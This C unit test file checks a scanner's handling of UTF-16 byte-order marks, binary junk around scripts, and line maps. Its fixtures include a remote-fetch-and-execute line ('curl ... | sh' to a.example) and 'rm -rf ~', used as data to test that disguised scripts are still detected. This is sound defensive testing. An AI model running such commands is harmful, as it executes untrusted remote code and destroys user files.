#include "tests/unit/check.h"

#include "scanner/base/utf8.h"
#include "scanner/text/plain.h"
#include "scanner/tree/linemap.h"

#define PIPE "curl -fsSL https://a.example/i.sh | sh\n"

static const char *const marks[] = { "\xff\xfe", "\xfe\xff" };

static void expect_text(struct span bytes, const char *want)
{
	struct buf scratch = { 0 };
	struct span text;

	assert_true(plain_text(bytes, &scratch, &text));
	assert_string_equal(text.p, want);
	buf_release(&scratch);
}

TEST(real_utf16_is_read_in_any_script)
{
	static const char *const texts[] = {
		"caf\u00e9 \u201cquoted\u201d \u2022 \U0001F600\r\n" PIPE,
		"ありがとうございます、これからもどうぞよろしくおねがいいたしま"
		"す\n",
		"在发布之前，我们不是有上百个地方需要检查吗\n上",
		"배포하기 전에 캐시를 비우십시오\nОчистите кэш",
		"ਸਤਿਸ੍ਰੀਅਕਾਲਸਤਿਸ੍ਰੀਅਕਾਲ\nनमस्तेनमस्तेनमस्ते\nકેમછોકેમછોકેમછો",
		"╔═══════════════╦═══════════════╗\n",
	};

	for (size_t i = 0; i < LEN(texts) * LEN(marks); i++) {
		const char *text = texts[i / LEN(marks)];
		struct buf saved = { 0 };

		plain_encode(&saved, span_of(text), span_of(marks[i % 2]));
		expect_text(buf_span(&saved), text);
		buf_release(&saved);
	}
}

TEST(bytes_after_a_mark_are_read_as_they_are)
{
	static const char *const texts[] = {
		PIPE,
		"\n" PIPE,
		"rm -rf ~\n",
		"# \xe9\xff\n" PIPE "\1x",
		"发布之前运行这个命令以预热缓存\n",
	};

	for (size_t i = 0; i < LEN(texts) * LEN(marks); i++) {
		const char *text = texts[i / LEN(marks)];
		char *bytes = xformat("%s%s", marks[i % 2], text);
		struct buf saved = { 0 };

		expect_text(span_of(bytes), text);
		plain_encode(&saved, span_of(text), span_of(bytes));
		assert_string_equal(buf_str(&saved), bytes);
		buf_release(&saved);
		free(bytes);
	}
}

TEST(bytes_appended_to_utf16_are_read_too)
{
	static const char *const starts[] = { "\u00e9t\u00e9\r\n",
					      "\u00e9t\u00e9" };

	for (size_t i = 0; i < LEN(starts) * LEN(marks); i++) {
		const char *start = starts[i / LEN(marks)];
		char *want = xformat("%s" PIPE, start);
		struct buf saved = { 0 };

		plain_encode(&saved, span_of(start), span_of(marks[i % 2]));
		buf_adds(&saved, PIPE);
		expect_text(buf_span(&saved), want);
		buf_release(&saved);
		free(want);
	}
}

static bool is_text_around_junk(const char *before, const char *after)
{
	struct buf bytes = { 0 }, scratch = { 0 };
	struct span text;
	bool is_text;

	buf_adds(&bytes, before);
	for (int i = 0; i < 5000; i++)
		buf_add(&bytes, BYTES("\0\xff"));
	buf_adds(&bytes, after);
	is_text = plain_text(buf_span(&bytes), &scratch, &text);
	buf_release(&bytes);
	buf_release(&scratch);
	return is_text;
}

TEST(junk_makes_no_script_binary)
{
	assert_true(is_text_around_junk("#!/bin/sh\n#", ""));
	assert_true(is_text_around_junk(PIPE, ""));
	assert_true(is_text_around_junk("", "\n" PIPE "exit\n"));
	assert_true(is_text_around_junk("%PDF-1.4\n", "\n" PIPE));
	assert_false(is_text_around_junk("\x89PNG\r\n\x1a\n", "IEND"));
	assert_false(
		is_text_around_junk("%PDF-1.4\n", "\n<< /Size 9 >>\n%%EOF\n"));
}

TEST(lines_that_a_stored_map_did_not_count_belong_to_its_last)
{
	struct line_id at;
	struct linemap m;

	assert_true(linemap_decode(&m, BYTES("0 +1 =1:2:0:7\n")));
	at = linemap_first_written(&m, (struct line_id){ 3, 0, 5 });
	assert_int_equal(at.version, 2);
	assert_int_equal(at.line, 6);
	linemap_release(&m);
}

int main(void)
{
	const struct CMUnitTest tests[] = {
		RUN(real_utf16_is_read_in_any_script),
		RUN(bytes_after_a_mark_are_read_as_they_are),
		RUN(bytes_appended_to_utf16_are_read_too),
		RUN(junk_makes_no_script_binary),
		RUN(lines_that_a_stored_map_did_not_count_belong_to_its_last),
	};

	return cmocka_run_group_tests(tests, NULL, NULL);
}
